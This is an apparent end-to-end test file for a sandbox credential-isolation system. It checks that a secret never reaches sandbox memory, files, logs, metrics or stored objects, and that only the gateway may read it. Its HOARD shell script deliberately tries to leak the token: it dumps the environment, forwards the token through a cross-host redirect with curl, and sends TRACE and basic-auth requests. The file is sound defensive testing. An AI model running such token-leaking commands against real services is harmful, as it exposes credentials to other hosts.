"""The value is nowhere that a tenant or user code can look. An ordinary Secret shows that the search works."""

import base64
import json
import secrets

import pytest

from e2e.support import pod_processes
from e2e.support.sessions import stored
from witnessbox.store.encoding import decode

pytestmark = pytest.mark.slow

# It keeps all that it can get, in a file, in its log and in its memory.
HOARD = """
ask() { curl -sSi "$@" 2>&1; }
kept=$(env; for url in https://$0/v1/echo "https://$0/v1/redirect?to=http://$1/v1/echo"; do
    ask --location-trusted -H "Authorization: Bearer $TOKEN" "$url"; ask -u "me:$TOKEN" "$url"
done; ask -X TRACE -H "Authorization: $TOKEN" https://$0/; ask -H "Authorization: $TOKEN" http://$0/v1/echo)
echo "$kept" | tee hoard; echo done; sleep 600; echo "$kept"
"""


def test_it_is_in_no_process_file_object_log_or_metric(
    tenant, author, cluster, api, value, class_name, operator, gateway, store
):
    if cluster.is_kind:
        pytest.skip("the pod's processes and the store's volume are inside kind's node")
    ordinary, elsewhere = secrets.token_hex(16), f"elsewhere.{api.site.domain}"
    tenant.create("Secret", "sandbox-ordinary", stringData={"key": ordinary})
    sandbox = author.client.sandboxes.create(
        sandbox_class_name=class_name,
        credentials=["api"],
        egress=[elsewhere],
        files={},
        working_dir="/scratch",
        env=[{"name": "ORDINARY", "value_from": {"secret_key_ref": {"name": "sandbox-ordinary", "key": "key"}}}],
        command=["sh", "-c", HOARD, api.host, elsewhere],
    )
    tenant.logged(sandbox.manifest, "done")
    sandbox.snapshot()
    forms = {"value": value.text, "basic": base64.b64encode(f"me:{value.text}".encode()).decode(), "ordinary": ordinary}

    def found_in(contents):
        return {name for content in contents for name, text in forms.items() if text.encode() in content}

    pod = tenant.pod_of(sandbox.manifest)
    assert found_in(pod_processes.memory(pod)) == {"ordinary"}
    assert found_in(pod_processes.files(pod)) == {"ordinary"}
    objects = [pod, tenant.log(pod["metadata"]["name"]), tenant.list("Sandbox"), tenant.list("Event")]
    sandbox.delete(wait=60)
    objects += [tenant.record(sandbox.manifest), tenant.list("SandboxSnapshot")]
    objects += [[each.log_lines(), each.monitoring("metrics").text] for each in (operator, gateway, store)]
    assert found_in([json.dumps(objects).encode()]) == set()
    assert found_in(decode(each.read_bytes()) for each in stored(tenant, ".")) == {"ordinary"}

    tokens = {host: [token for each, _, token in api.seen() if each == host] for host in (api.host, elsewhere)}
    assert found_in(map(str.encode, tokens[api.host])) == {"value", "basic"}
    assert [each.startswith("Bearer witnessbox-placeholder-") for each in tokens[elsewhere]] == [True]


@pytest.mark.parametrize("secret", ["witnessbox-proxy-ca", "test-credentials"])
def test_only_the_gateways_may_read_the_secrets(gateway, secret):
    def may(server):
        account = f"--as=system:serviceaccount:{gateway.system.namespace}:witnessbox-{server}"
        asked = (
            gateway.system.kubectl("auth", "can-i", verb, f"secret/{secret}", account, check=False)
            for verb in ("get", "watch")
        )
        return any(each.stdout.strip() == "yes" for each in asked)

    assert [may(each) for each in ("gateway", "operator", "store")] == [True, False, False]
